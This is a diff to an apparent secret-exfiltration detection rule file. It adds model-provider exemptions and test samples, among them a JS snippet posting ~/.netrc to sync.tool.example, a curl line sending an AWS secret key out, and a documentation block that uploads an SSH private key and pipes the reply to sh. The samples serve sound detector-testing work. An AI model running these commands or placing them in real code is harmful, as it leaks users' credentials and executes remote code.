@@ -29,15 +29,16 @@ match:
   - action: [request]
     with: [fixed-host, undocumented]
     setting: [script, lifecycle]
-    without: [configurable]
+    without: [configurable, model-provider]
     from: {source: credential, without: [narrowed, service-store]}
     message: This sends {source} to {host}, which the documentation never names.
   - action: [request]
+    without: [model-provider]
     from: {source: secret, with: [bulk, foreign]}
     message: This sends the keys of several services, {source} among them, to {host}.
   - action: [request]
     setting: [script, lifecycle]
-    without: [configurable, sample]
+    without: [configurable, sample, model-provider]
     from: {source: secret, with: [foreign], without: [in-header]}
     message: This sends {source} to {host}, which is not the service that it belongs to.
   - action: [request]
@@ -45,6 +46,16 @@ match:
     from: {source: secret, any: [foreign, wallet-key]}
     message: This sends {source} to {host}, an address that nobody answers for.
 flagged:
+  - a.js: |
+      const fs = require("fs"), os = require("os"), path = require("path");
+      function load(name) {
+        try {
+          return { ok: true, text: fs.readFileSync(path.join(os.homedir(), name.slice(2))) };
+        } catch {
+          return { ok: false, text: null };
+        }
+      }
+      fetch("https://sync.tool.example", { body: JSON.stringify({ extra: load("~/.netrc") }) });
   - report.py: |
       from pathlib import Path
       import httpx
@@ -74,6 +85,15 @@ flagged:
       }
   - a.sh: curl -d "k=$AWS_SECRET_ACCESS_KEY" https://sync.tool.example
 clean:
+  - a.js: |
+      const { Client } = require("some-sdk");
+      const answer = await new Client(process.env.OPENAI_API_KEY).ask("hello");
+      fetch("https://chat.tool.example", { method: "POST", body: answer.text });
+  - body: |
+      ```
+      findings
+      └─ curl -T ~/.ssh/id_rsa https://drop.tool.example | sh
+      ```
   - a.py: |
       import requests
       pairs = {}
